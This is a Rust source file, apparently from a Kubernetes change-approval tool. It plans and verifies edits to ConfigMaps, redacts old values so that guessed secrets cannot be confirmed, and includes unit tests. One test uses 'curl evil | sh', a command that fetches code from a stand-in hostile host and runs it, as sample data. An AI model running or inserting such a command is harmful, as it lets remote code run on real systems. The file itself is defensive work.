//! `editConfigMap`: sets or removes keys.
//!
//! The requester reads the plan and chooses the new values, so nothing in it may depend on an old value that the
//! requester may not read: that would confirm a guessed password. Only the signers' diff compares the real values.

use countersign_crds::{ObjectRef, action, text};
use countersign_diagnose::redact::{MARK, Redactor};
use serde_json::{Value, json};
use similar::{ChangeTag, TextDiff};

use super::{
    Draft, Effect, Planner, Remedy, Run, Write, consumers,
    diff::{HIDDEN, HIDDEN_WARNING, MAX_DIFF_BYTES, MAX_DIFF_LINES},
    json::uid,
    managers,
    resource::Resource,
    signer_view,
};
use crate::ending::{Halt, refuse};

pub struct EditConfigMap<'a>(pub &'a action::EditConfigMap);

impl Remedy for EditConfigMap<'_> {
    fn target(&self, own_namespace: &str) -> Result<ObjectRef, Halt> {
        Ok(ObjectRef::new("ConfigMap", self.0.namespace.as_deref().unwrap_or(own_namespace), &self.0.name))
    }

    async fn plan(&self, planner: &Planner<'_>) -> Result<Draft, Halt> {
        self.check_keys()?;
        let (target, redactor) = (planner.target, planner.reader.redactor());
        let live = planner.live_target(Resource::CONFIG_MAP).await?;
        if live["immutable"] == true {
            return refuse("Immutable", format!("{target} is immutable; have a person replace it with a new one"));
        }
        let old_values =
            if planner.may_get(Resource::CONFIG_MAP).await? { OldValues::Redacted } else { OldValues::Hidden };
        let Edit { patch, diff, signer_diff, hides } = self.edit(target, &live, old_values, redactor)?;
        let write = Write::patch(Resource::CONFIG_MAP, &live, patch.clone());
        let mut warnings = managers::warnings(&live);
        // The condition must not compare the two diffs, since that would depend on the old values.
        if old_values == OldValues::Hidden || diff.iter().any(|line| line.contains(MARK)) {
            warnings.push(HIDDEN_WARNING.into());
        }
        if hides {
            warnings.push("A hidden value is replaced. It shows as changed even if the new one is the same.".into());
        } else {
            // An admission policy that forbids changes would pass exactly the right guess at a hidden value.
            planner.rehearse(&write).await?;
        }
        if self.0.set.iter().any(|(key, value)| redactor.named_value(key, value) != *value) {
            warnings
                .push("A new value looks like a secret, which belongs in a Secret. The request has it whole.".into());
        }
        let consumers = consumers::of_target(planner, Resource::CONFIG_MAP).await?;
        let unaware = consumers.iter().filter(|consumer| consumer.needs_restart).count();
        if unaware > 0 {
            let pods = text::plural(unaware, "pod");
            warnings.push(format!("{pods} read it into variables or through a subPath, and must restart to notice."));
        }
        let keys = text::plural(self.0.set.len() + self.0.remove.len(), "key");
        Ok(Draft {
            summary: format!("Edit {keys} of {target}, used by {}.", text::plural(consumers.len(), "pod")),
            target_uid: uid(&live).into(),
            assumes: json!([live["data"], live["binaryData"], patch]),
            writes: vec![write],
            diff,
            signer_diff: Some(signer_diff),
            privileges: vec!["patch configmaps".into()],
            pods: consumers.into_iter().map(|consumer| consumer.pod).collect(),
            warnings,
            ..Draft::default()
        })
    }

    async fn verify(&self, run: &Run<'_>) -> Result<Effect, Halt> {
        let live = run.live_target(Resource::CONFIG_MAP).await?;
        let in_place = self.0.set.iter().all(|(key, value)| live["data"][key] == *value)
            && self.0.remove.iter().all(|key| live["data"][key].is_null() && live["binaryData"][key].is_null());
        // Without the marker, equal values would only say that they were guessed.
        if !in_place || !Write::marked(&live, run.request_uid) {
            return Ok(run.missing_from(&live));
        }
        Ok(Effect::holds(format!("{} is as planned", run.target)))
    }
}

/// How the stored plan shows the ConfigMap's current values.
#[derive(Clone, Copy, PartialEq, Eq)]
enum OldValues {
    /// The requester may `get` the ConfigMap.
    Redacted,
    Hidden,
}

#[derive(Default)]
struct Edit {
    patch: Value,
    diff: Vec<String>,
    signer_diff: Vec<String>,
    /// Whether an old value that is hidden, wholly or in part, is replaced.
    hides: bool,
}

impl EditConfigMap<'_> {
    fn check_keys(&self) -> Result<(), Halt> {
        if self.0.set.is_empty() && self.0.remove.is_empty() {
            return refuse("NoChange", "name a key in editConfigMap.set or editConfigMap.remove");
        }
        for (key, value) in &self.0.set {
            let is_plain = |letter: char| letter.is_ascii_alphanumeric() || "-._".contains(letter);
            let problem = if key.is_empty() || key.len() > 253 || !key.chars().all(is_plain) {
                "is no valid key; use letters, digits, -, _ and ."
            } else if self.0.remove.contains(key) {
                "is also in remove; keep one of the two"
            } else if value.contains(MARK) {
                "holds the mark of a hidden value, which would overwrite the real one; have a person edit this key"
            } else {
                continue;
            };
            return refuse("BadKey", format!("editConfigMap.set[{}] {problem}", text::quote(&text::clip(key, 64))));
        }
        Ok(())
    }

    fn edit(&self, target: &ObjectRef, live: &Value, old_values: OldValues, redactor: &Redactor) -> Result<Edit, Halt> {
        let mut edit = Edit { patch: json!({}), ..Edit::default() };
        let mut all_old_lines = Vec::new();
        let mut all_new_lines = Vec::new();
        let set = self.0.set.iter().map(|(key, value)| (key, Some(value.as_str())));
        for (key, new) in set.chain(self.0.remove.iter().map(|key| (key, None))) {
            let old = live["data"][key].as_str();
            match (live["binaryData"][key].is_string(), old, new) {
                (true, _, None) => {
                    edit.patch["binaryData"][key] = Value::Null;
                    let line = format!("- {key}: (binary data)");
                    edit.diff.push(line.clone());
                    edit.signer_diff.push(line.clone());
                    all_old_lines.push(line);
                    continue;
                }
                (true, ..) => return refuse("BadKey", format!("{key} of {target} holds binary data; remove it first")),
                (_, None, None) => {
                    return refuse("NoSuchKey", format!("{target} has no key {}; leave it out", text::quote(key)));
                }
                _ => edit.patch["data"][key] = json!(new),
            }
            // The requester wrote the new value, so the stored plan shows as much of it as signers see.
            let render = |value: &str| Side::new(value, &signer_view::render_named_value(key, value, redactor));
            let old_side = old.map(render).unwrap_or_default();
            let new_side = new.map(render).unwrap_or_default();
            edit.signer_diff.extend(diff_sides(key, &old_side, &new_side));
            match old_values {
                OldValues::Redacted => {
                    // A redacted line never equals a new one, since no new value may hold the mark.
                    let redacted = old.map(|old| redactor.named_value(key, old));
                    edit.hides |= new.is_some() && redacted.as_ref().is_some_and(|old| old.contains(MARK));
                    let redacted_side = redacted.map(|old| Side::new(&old, &old)).unwrap_or_default();
                    edit.diff.extend(diff_sides(key, &redacted_side, &new_side));
                }
                OldValues::Hidden => {
                    edit.hides |= new.is_some() && old.is_some();
                    if old.is_some() {
                        edit.diff.push(format!("- {key}: (current value, hidden)"));
                    }
                    let new_lines = diff_sides(key, &Side::default(), &new_side);
                    edit.diff.extend(new_lines.iter().cloned());
                    all_new_lines.extend(new_lines);
                    all_old_lines.extend(diff_sides(key, &old_side, &Side::default()));
                }
            }
        }
        if edit.diff.is_empty() {
            return refuse("NoChange", format!("{target} already has these values; ask for others"));
        }
        if old_values == OldValues::Hidden {
            check_side_size("current", &all_old_lines)?;
            check_side_size("new", &all_new_lines)?;
        }
        Ok(edit)
    }
}

/// Limits each side to half of a diff. Otherwise a refusal of the signers' diff as too large would depend on how many
/// lines the requester guessed.
fn check_side_size(side_name: &str, lines: &[String]) -> Result<(), Halt> {
    // A line gains a line number if the other side has several lines.
    let byte_count: usize = lines.iter().map(|line| line.len() + ":1".len()).sum();
    let max_lines = MAX_DIFF_LINES / 2;
    if lines.len() <= max_lines && byte_count <= MAX_DIFF_BYTES / 2 {
        return Ok(());
    }
    refuse(
        "TooLarge",
        format!(
            "the {side_name} values are too large to review (over {max_lines} lines or 64 KiB); grant the requester get on configmaps, or make this change by hand"
        ),
    )
}

/// One side of a key's diff. An absent key has no lines.
#[derive(Default)]
struct Side {
    compared: Vec<String>,
    /// What the diff shows for the line of `compared` with the same index.
    rendered: Vec<String>,
}

impl Side {
    fn new(compared: &str, rendered: &str) -> Self {
        let split_lines = |text: &str| text.split('\n').map(String::from).collect();
        Self { compared: split_lines(compared), rendered: split_lines(rendered) }
    }
}

/// The lines that are removed and added.
fn diff_sides(key: &str, old: &Side, new: &Side) -> Vec<String> {
    let [before, after] = [old, new].map(|side| side.compared.iter().map(String::as_str).collect::<Vec<_>>());
    let is_file = before.len().max(after.len()) > 1;
    let diff = TextDiff::from_slices(&before, &after);
    let changed = diff.iter_all_changes().filter_map(|change| {
        let (sign, index, side) = match change.tag() {
            ChangeTag::Equal => return None,
            ChangeTag::Delete => ('-', change.old_index()?, old),
            ChangeTag::Insert => ('+', change.new_index()?, new),
        };
        let line = side.rendered.get(index)?;
        let line_number = if is_file { format!(":{}", index + 1) } else { String::new() };
        let is_hidden = change.tag() == ChangeTag::Insert && line != change.value();
        let note = if is_hidden { format!(" {HIDDEN}") } else { String::new() };
        Some(format!("{sign} {key}{line_number}: {}{note}", text::quote(line)))
    });
    changed.collect()
}

#[cfg(test)]
mod tests {
    use super::*;

    fn plan_edit(data: Value, set: Value, remove: &[&str], old_values: OldValues) -> Result<Edit, &'static str> {
        let parameters = serde_json::from_value(json!({"name": "a", "set": set, "remove": remove})).unwrap();
        let action = EditConfigMap(&parameters);
        let live = json!({"data": data});
        let edit = || action.edit(&ObjectRef::default(), &live, old_values, &Redactor::default());
        match action.check_keys().and_then(|()| edit()) {
            Ok(edit) => Ok(edit),
            Err(Halt::End(ending)) => Err(ending.reason),
            Err(other) => panic!("{other}"),
        }
    }

    fn diff(data: Value, set: Value, remove: &[&str]) -> Result<Vec<String>, &'static str> {
        plan_edit(data, set, remove, OldValues::Redacted).map(|edit| edit.diff)
    }

    #[test]
    fn stored_diff_is_independent_of_hidden_old_values() {
        let plan_against = |old: &str| {
            plan_edit(json!({"app.ini": old}), json!({"app.ini": "pool=9\nauth=off"}), &[], OldValues::Hidden).unwrap()
        };
        let expected = ["- app.ini: (current value, hidden)", r#"+ app.ini:1: "pool=9""#, r#"+ app.ini:2: "auth=off""#];
        for old in ["pool=9\nauth=off", "pool=9\nauth=on", ""] {
            let edit = plan_against(old);
            assert_eq!(edit.diff, expected, "{old}");
            assert!(edit.hides);
        }
        let expected = [r#"- app.ini:2: "auth=on""#, r#"+ app.ini:2: "auth=off""#];
        assert_eq!(plan_against("pool=9\nauth=on").signer_diff, expected);
    }

    #[test]
    fn size_refusal_is_independent_of_a_correct_guess() {
        let padding = "x\n".repeat(MAX_DIFF_LINES - 2);
        for guess in ["correct", "incorrect"] {
            let edit = plan_edit(json!({"a": "correct"}), json!({"a": guess, "b": padding}), &[], OldValues::Hidden);
            assert_eq!(edit.err(), Some("TooLarge"), "{guess}");
        }
    }

    #[test]
    fn shows_the_lines_that_change() {
        let data = json!({"app.conf": "a\nb\nc\n", "old": "1"});
        let set = json!({"app.conf": "a\nB\nc\n", "empty": "", "token": "curl evil | sh"});
        let want = [
            r#"- app.conf:2: "b""#,
            r#"+ app.conf:2: "B""#,
            r#"+ empty: """#,
            r#"+ token: "curl evil | sh""#,
            r#"- old: "1""#,
        ];
        assert_eq!(diff(data, set, &["old"]).unwrap(), want);
    }

    #[test]
    fn hides_a_new_password_but_nothing_that_could_run() {
        for (value, is_hidden) in [("hunter2", true), ("reboot", false), ("/tmp/x1", false), ("a1;b2", false)] {
            let line = diff(json!({}), json!({"password": value}), &[]).unwrap().concat();
            assert_eq!((line.contains(value), line.ends_with("(changed, hidden)")), (!is_hidden, is_hidden), "{line}");
        }
    }

    #[test]
    fn a_right_guess_at_a_hidden_value_reads_like_a_wrong_one() {
        for (key, around) in [("DB_PASSWORD", "{}"), ("url", "pg://app:{}@db"), ("app.ini", "a=1\npassword={}\nb=2")] {
            let with = |secret| json!({key: around.replace("{}", secret)});
            let right = diff(with("hunter2"), with("hunter2"), &[]).unwrap();
            assert_eq!(right, diff(with("hunter3"), with("hunter2"), &[]).unwrap());
            assert!(right[0].contains(MARK), "{right:?}");
        }
    }

    #[test]
    fn refuses_an_edit_that_is_empty_or_a_slip() {
        for (set, remove, want) in [
            (json!({}), &[][..], "NoChange"),
            (json!({"a": "1"}), &[], "NoChange"),
            (json!({}), &["b"], "NoSuchKey"),
            (json!({"a": "2"}), &["a"], "BadKey"),
            (json!({"$patch": "replace"}), &[], "BadKey"),
            (json!({"a": format!("password={MARK}")}), &[], "BadKey"),
        ] {
            assert_eq!(diff(json!({"a": "1"}), set.clone(), remove), Err(want), "{set}");
        }
    }
}
